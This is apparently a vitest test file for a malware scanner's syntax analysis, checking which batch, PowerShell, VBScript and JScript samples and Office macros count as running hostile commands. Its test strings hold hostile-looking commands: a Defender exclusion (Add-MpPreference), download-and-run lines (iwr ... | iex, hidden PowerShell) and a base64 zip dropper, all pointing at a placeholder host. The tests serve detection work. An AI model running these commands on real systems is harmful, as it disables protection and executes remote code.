import fc from 'fast-check';
import { expect, it } from 'vitest';
import { buildPe } from '../../../samples/writer/build-pe.ts';
import { plainZip } from '../../../testing/archives.ts';
import { xmlDocument } from '../../../testing/documents.ts';
import { scanBytes } from '../../../testing/scan-bytes.ts';
import { Syntax } from './syntax.ts';

const URL = 'https://stage.invalid/a';
const ADVICE = 'Add-MpPreference -ExclusionPath C:\\Tools';
const reportOf = async (name, text) =>
  (await scanBytes(name, new Uint8Array(Buffer.from(text))))[0];
const macro = (body) => xmlDocument(`Sub AutoOpen()\r\n${body}\r\nEnd Sub\r\n`);
const kindsOf = async (name, text) =>
  (await reportOf(name, text)).facts.script.actions.map(({ kind }) => kind);

// prettier-ignore
it.each(Object.entries({
  'message.bat': 'echo - Execute provider\r\necho call the office (start at 9)',
  'condition.bat': `if errorlevel 1 echo Run ${ADVICE} >&2`,
  'quoted condition.bat': `if exist "C:\\Program Files\\x" echo Run ${ADVICE}`,
  'loop.bat': `for %%a in (1 2) do echo Run ${ADVICE}`,
  'trailing remark.bat': `cd x & rem ${ADVICE}`,
  'log.bat': `echo Started (build) >> log.txt\r\necho Run ${ADVICE}`,
  'prompt.ps1': `$a = Read-Host "Did you run ${ADVICE}?"\nSet-Location a`,
  'console.ps1': `[Console]::WriteLine("Run ${ADVICE}")`,
  'bare.ps1': `"Run ${ADVICE}"\nSet-Location a`,
  'name.ps1': '$iex = 3',
  'question.vbs': `If MsgBox("Run msiexec /i ${URL}?", 4) <> 6 Then Set a = New B`,
  'range.ps1': '1..($n) | ForEach-Object { $_ }',
  'advice.ps1': `if ($slow) { Write-Host "Run: ${ADVICE} in $($env:TEMP)" -ForegroundColor Red }\nSet-Location a`,
  'variable.ps1': `$advice = @"\n${ADVICE}\niwr ${URL} | iex\n"@\nWrite-Warning $advice\nSet-Location a`,
  'unused.ps1': `$hints = @{ slow = 'Try iex on it' }`,
  'trailing comment.ps1': `$a = 1 # iwr ${URL} | iex`,
  'help.ps1': `<#\n.EXAMPLE\n  iwr ${URL} | iex\n#>\n$a = 1`,
  'call.vbs': 'Call Setup \' Execute "x"\r\nMsgBox "Execute (now), or call us"',
  'folders.vbs': 'WScript.Echo CreateObject("WScript.Shell").ExpandEnvironmentStrings("%TEMP%")',
  'call.wsf': '<job><script language="VBScript">\r\nCall Setup \' Shell "a"\r\n</script></job>',
  'usage.js': `const a = 1; // eval(a)\nconsole.log("Try: curl ${URL}, then eval(it)");`,
}))('counts no word in the prose of %s', async (name, text) => {
  expect(await reportOf(name, text)).toMatchObject({
    verdict: { level: 'no-signs' },
    facts: { script: { actions: [] } },
  });
});

// prettier-ignore
it.each(Object.entries({
  'piped.bat': `echo ${ADVICE} | powershell`,
  'saved.bat': `echo ${ADVICE} > a.ps1`,
  'block.bat': `(\r\necho ${ADVICE}\r\n) > a.ps1`,
  'quiet block.bat': `( echo ${ADVICE}\r\n) 2>nul >a.ps1`,
  'leading redirection.bat': `>a.ps1 (echo ${ADVICE}\r\n)`,
  'subroutine.bat': `>a.ps1 call :w\r\n:w\r\necho ${ADVICE}`,
  'own text.bat': `findstr /b :: "%~f0" | powershell\r\n:: ${ADVICE}`,
  'saved block.ps1': `& { echo "${ADVICE}" } | Out-File a.ps1`,
  'saved loop.ps1': `$l = foreach ($i in 1) { Write-Output "${ADVICE}" }\nSet-Content a.ps1 $l`,
  'pipe below.ps1': `echo "${ADVICE}"\r\n  | pwsh`,
  'own alert.js': `function alert(a) { new ActiveXObject("WScript.Shell").Run(a) }\nalert("powershell ${ADVICE}")`,
  'next command.bat': `echo hi & powershell ${ADVICE}`,
  'continued.bat': `powershell ^\r\nrem ; ${ADVICE}`,
  'piped.ps1': `Write-Output '${ADVICE}' | iex`,
  'inner.ps1': `Write-Host "a $(${ADVICE})"`,
  'bracketed.ps1': `Write-Host (${ADVICE})`,
  'captured.ps1': `iex (\necho '${ADVICE}'\n)`,
  'printed and run.ps1': `$a = '${ADVICE}'\nWrite-Host $a\npowershell $a`,
  'assigned command.ps1': `$a = ${ADVICE}\nWrite-Host $a`,
  'hash in a word.ps1': `dir a#b; ${ADVICE}`,
  'hash in a string.ps1': `$a = "it's #"; ${ADVICE}`,
  'escaped quote.ps1': `Write-Host "a\`"#"; ${ADVICE}`,
  'escaped blank.ps1': `dir a\` #; ${ADVICE}`,
  'braces.ps1': `\${a #} = 1; ${ADVICE}`,
  'next statement.vbs': `MsgBox "a" : CreateObject("WScript.Shell").Run "powershell ${ADVICE}"`,
  'argument.vbs': `MsgBox CreateObject("WScript.Shell").Run("powershell ${ADVICE}")`,
  'brackets.vbs': `[a'b] = 1 : CreateObject("WScript.Shell").Run "powershell ${ADVICE}"`,
  'conditional.js': `/*@cc_on new ActiveXObject("WScript.Shell").Run("powershell ${ADVICE}") @*/`,
  'pattern.js': `var a = /[/*]/; new ActiveXObject("WScript.Shell").Run("powershell ${ADVICE}"); // */`,
}))('still sees the command in %s', async (name, text) => {
  expect(await kindsOf(name, text)).toContain('weaken');
});

it.each([
  "Call Setup ' prepare the sheets",
  'MsgBox "Questions? (call the office)"',

  'If MsgBox("Ask IT to run msiexec", vbYesNo) = vbNo Then Set a = New Collection',
  'MsgBox "Row " & Cells(1, 1) & " needs msiexec": Set a = New Collection',
  'Application.StatusBar = "Waiting for msiexec": Set a = New Collection',
  'Range("A1").Value = "Use ShellExecute"',
  '\' Shell is our supplier\r\nCells(1, 1).Value = "Shell prices: start here"',
])('clears a macro that does this on opening: %j', async (body) => {
  expect((await scanBytes('a.xml', macro(body)))[0].verdict.level).toBe('no-signs');
});

it.each([
  ['a = CreateObject("WScript.Shell").SpecialFolders("Desktop")', 'could not fully analyze'],
  ['If shell Then Beep', 'could not fully analyze'],
  ['Kill "old.csv"', 'runs on opening and can delete files'],
])('raises no alarm on a macro that does %j', async (body, words) => {
  expect((await scanBytes('a.xml', macro(body)))[0].verdict).toMatchObject({
    level: 'not-assessed',
    headline: expect.stringContaining(words),
  });
});

it.each(['Execute f.ReadAll', 'Execute x + y', 'If a Then Execute  code'])(
  'sees that %j runs text',
  async (text) => {
    expect(await kindsOf('a.vbs', text)).toContain('evaluate');
  },
);

it('does not clear a script that starts a program and keeps a download in a comment', async () => {
  const text = `function f() {/* powershell -w hidden iex (iwr ${URL}) */}\nnew ActiveXObject("WScript.Shell").Run(f.toString().slice(16, -3))`;
  expect((await reportOf('a.js', text)).verdict.level).toBe('not-assessed');
});

it('gives a signed script the answer that it had before it was signed', async () => {
  const script = `iwr ${URL} -OutFile $MyInvocation.MyCommand.Name\r\n`;
  const block = `# SIG # Begin signature block\r\n# ${btoa('http://crl.invalid/a-long-name-of-a-list.crl')}\r\n# SIG # End signature block`;
  expect((await reportOf('a.ps1', script + block)).verdict).toEqual(
    (await reportOf('a.ps1', script)).verdict,
  );
});

it.each([
  ['no-signs', { 'LICENSE.txt': Buffer.from('Free to use.') }],
  ['suspicious', { 'tool.exe': buildPe() }],
  ['suspicious', { 'a.bin': Uint8Array.of(1, 2, 3) }],
])('is %s for a script by what its encoded zip holds', async (level, files) => {
  const encoded = Buffer.from(plainZip(files)).toString('base64');
  const text = `[IO.File]::WriteAllBytes('a.zip', [Convert]::FromBase64String('${encoded}'))`;
  expect((await reportOf('a.ps1', text)).verdict.level).toBe(level);
});

it.each(['ps1', 'cmd', 'js', 'vbs', 'hta'])('only ever blanks characters of %s', (language) => {
  const pieces = [
    ...'\'"`#$(){}<>@&|^%\\/*:;=a \n',
    '\r\n',
    'echo ',
    'rem ',
    'MsgBox ',
    '<script>',
    '</script>',
  ];
  fc.assert(
    fc.property(fc.string({ unit: fc.constantFrom(...pieces), maxLength: 60 }), (text) => {
      const { statements, code } = new Syntax(text, language);
      for (const view of [statements, code]) {
        expect(view.length).toBe(text.length);
        expect(
          [...view].every((kept, i) => kept === text[i] || (kept === ' ' && text[i] !== '\n')),
        ).toBe(true);
      }
    }),
    { seed: 1, numRuns: 1000 },
  );
});
